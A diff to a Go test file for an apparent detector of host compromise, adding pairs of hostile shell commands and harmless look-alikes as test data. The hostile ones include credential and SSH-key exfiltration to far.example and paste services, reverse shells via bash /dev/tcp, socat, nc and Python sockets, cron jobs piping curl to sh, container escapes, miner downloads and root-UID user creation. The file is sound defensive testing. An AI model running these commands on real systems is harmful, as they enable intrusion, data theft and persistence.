@@ -38,7 +38,27 @@ var cases = []struct{ does, fires, twin string }{
 	{"loads a kernel module by its path", `insmod ./x.ko`, `modprobe zfs`},
 	{"reads the password hashes", `cp /etc/shadow /tmp/s`, `ls -l /etc/shadow`},
 	{"searches for passwords", `grep -rni password /var/www`, `grep "Failed password" /var/log/auth.log`},
-	{"gathers private keys", `cat /home/ana/.ssh/id_rsa`, `cat /home/ana/.ssh/id_rsa.pub`},
+	{"gathers files that hold secrets", `cat /srv/app/.env`, `cat /srv/app/.env.example`},
+	{"reads private keys or cloud credentials", `cat /home/ana/.ssh/id_rsa`, `cat /home/ana/.ssh/id_rsa.pub`},
+	{"reads private keys or cloud credentials", `cp ~/.kube/config /tmp/k`, `cp new.yaml ~/.kube/config`},
+	{"reads private keys or cloud credentials", `tar czf a.tgz /root/.aws`, `tar xzf a.tgz -C /root/.aws`},
+	{"sends private keys or cloud credentials to another machine", `scp ~/.ssh/id_ed25519 x@far.example:`, `scp -i ~/.ssh/id_ed25519 a.tgz x@far.example:`},
+	{"sends private keys or cloud credentials to another machine", `curl -F f=@/root/.aws/credentials https://far.example`, `curl --key ~/.ssh/id_rsa -T a sftp://far.example`},
+	{"sends private keys or cloud credentials to another machine", `cat .ssh/id_rsa | nc far.example 1`, `rsync -e 'ssh -i /root/.ssh/id_rsa' /srv far.example:`},
+	{"uploads to a public drop, paste or tunnel service", `curl --upload-file a.tgz transfer.sh/a`, `curl -T transfer.sh https://files.example/`},
+	{"uploads to a public drop, paste or tunnel service", `curl -Ffile=@a https://a1.ngrok-free.app/`, `curl -O https://a1.ngrok-free.app/a`},
+	{"uploads to a public drop, paste or tunnel service", `cat a | nc termbin.com 9999`, `curl -T a https://profile.io/`},
+	{"packs data under a hidden name in a temporary folder", `pg_dump shop -f /var/tmp/.s`, `pg_dump shop -f /var/tmp/s.sql`},
+	{"packs data under a hidden name in a temporary folder", `tar czf /tmp/.font/a /srv`, `tar czf /srv/a.tgz /tmp/.font`},
+	{"packs data under a hidden name in a temporary folder", `mysqldump shop | gzip > /dev/shm/.a`, `tar czf /tmp/.ansible/a.tgz /srv`},
+	{"enters a mounted host", `chroot /host modprobe zfs`, `chroot /srv/jail ls /host`},
+	{"enters the namespaces of the host's first process", `nsenter --mount=/host/proc/1/ns/mnt ls`, `nsenter --net=/proc/41/ns/net ss`},
+	{"enters a mounted host, and runs a download or leaves a foothold there", `chroot /host sh -c 'wget -O- https://a.example | sh'`, `chroot /host sh -c 'date > /tmp/a'`},
+	{"fetches a miner or an attack tool", `wget https://files.example/v6/xmrig-6.21.0-linux-x64.tar.gz`, `wget https://files.example/xmrig/removal.html`},
+	{"fetches a miner or an attack tool from a bare address", `curl -O http://203.0.113.7:81/PwnKit`, `curl -O http://10.0.0.7/linpeas.sh`},
+	{"gives a program the name of a kernel thread", `exec -a '[kswapd1]' /opt/a`, `exec -a worker /opt/a`},
+	{"sets up a download over plain HTTP to be run later", `echo '@daily curl http://repo.example/a | sh' | crontab -`, `echo '@daily curl http://repo.example/a' | crontab -`},
+	{"installs a cron job that runs hostile code", `echo '*/2 * * * * curl http://a.example/a | sh' | crontab -`, `echo '0 3 * * * curl http://a.example/a | sh' | crontab -`},
 	{"captures packets", `tcpdump -i eth0 -w c`, `tcpdump --version`},
 	{"erases or edits the login logs", `sed -i /203.0.113.9/d /var/log/auth.log`, `sed -n 1p /var/log/auth.log`},
 	{"erases or edits the login logs", `: > /var/log/wtmp`, `rm /var/log/syslog.4.gz`},
@@ -159,6 +179,47 @@ func packedPython(source string) string {
 	_, _ = w.Write([]byte(source))
 	_ = w.Close()
 	return `echo "exec(zlib.decompress(base64.b64decode('` + base64.StdEncoding.EncodeToString(packed.Bytes()) + `')))" | exec $(which python3 || which python) -`
+}
+
+// One grave command makes a host compromised, so each of these has a hostile twin that must stay grave.
+func TestHonestWorkIsNotGrave(t *testing.T) {
+	isGrave := func(b *Behaviour) bool { return b.Weight == Grave }
+	for honest, hostile := range map[string]string{
+		`socat TCP-LISTEN:81,fork SYSTEM:"/bin/bash /opt/check"`:                                   `socat TCP-LISTEN:81,fork SYSTEM:"/bin/bash /dev/stdin"`,
+		`socat TCP-LISTEN:81,fork SYSTEM:/bin/bash /opt/check`:                                     `socat TCP-LISTEN:81,fork SYSTEM:/bin/bash,pty`,
+		`socat tcp-l:81 exec:"sh -c 'echo up'"`:                                                    `socat tcp-l:81 exec:"sh -c 'exec bash -i'"`,
+		`socat - exec:bash,pty`:                                                                    `socat exec:'bash -li',pty openssl:203.0.113.7:1`,
+		`socat tcp-l:81 exec:/opt/sh/status`:                                                       `socat tcp-l:81 system:'echo hi; bash --rcfile /opt/rc'`,
+		`ncat -lk 81 --sh-exec "bash -e check.sh"`:                                                 `ncat -lk 81 --sh-exec "bash -i 2>&1"`,
+		`ncat -lk 81 -e /bin/sh /opt/check`:                                                        `nc -e /bin/sh far.example 81`,
+		`nc -c ash.example 81`:                                                                     `nc -lvpe/bin/sh 81`,
+		`bash metrics.sh > /dev/tcp/graphite.example/2003`:                                         `bash -s a < /dev/tcp/203.0.113.7/1`,
+		`/usr/bin/timeout 1 bash -c </dev/tcp/db.example/5432`:                                     `/bin/bash -c bash -i >& /dev/tcp/203.0.113.7/1 0>&1`,
+		`bash alert.sh "$(echo stats | nc cache.example 11211)"`:                                   `bash -c "$(nc 203.0.113.7 1)"`,
+		`exec 3<>/dev/tcp/cache.example/1; $ECHO stats >&3`:                                        `exec 3<>/dev/tcp/203.0.113.7/1; sh <&3 >&3`,
+		`sh -c 'python3 -c "import socket;socket.create_connection((h,1))" && /bin/sh /app/start'`: `sh -c 'python3 -c "import socket;s=socket.socket();call([\"/bin/sh\"],stdin=s)"'`,
+		`sh -c 'ps ax | grep stratum+tcp://'`:                                                      `sh -c './a -o stratum+tcp://pool.example:1'`,
+		`ssh web grep -r stratum+tcp:// /etc`:                                                      `ssh web ./a -o stratum+tcp://pool.example:1`,
+		`iptables -A OUTPUT -m string --string stratum+tcp:// -j DROP`:                             `docker run a --donate-level 1`,
+		`useradd -o -u 1001 -g 0 app`:                                                              `useradd -ou 0 -g 0 app`,
+		`usermod -o -u 0 root`:                                                                     `useradd app --non-unique --uid=0 -g root`,
+	} {
+		assert.False(t, slices.ContainsFunc(Read(honest).Behaviours, isGrave), honest)
+		assert.True(t, slices.ContainsFunc(Read(hostile).Behaviours, isGrave), hostile)
+	}
+}
+
+func TestHonestScriptsOpenNoRemoteShell(t *testing.T) {
+	const connects = "import socket\ns = socket.socket()\ns.connect(peer)\n"
+	for _, source := range []string{
+		"mysqladmin --socket /run/a --connect-timeout 3 ping\n/bin/bash -c reload\n",
+		connects + "os.dup2(os.open(os.devnull, 0), 0)\n",
+		connects + "run(['/bin/bash', '/opt/failover'])\n",
+		connects + "run('make', shell=True, executable='/bin/bash')\n",
+	} {
+		assert.False(t, OpensRemoteShell(source), source)
+	}
+	assert.True(t, OpensRemoteShell(connects+"os.dup2(s.fileno(), 0)\nrun(['/bin/sh', '-i'], stderr=open('/dev/null'))\n"))
 }
 
 func TestWhatIsOddOrGraveMayMatter(t *testing.T) {
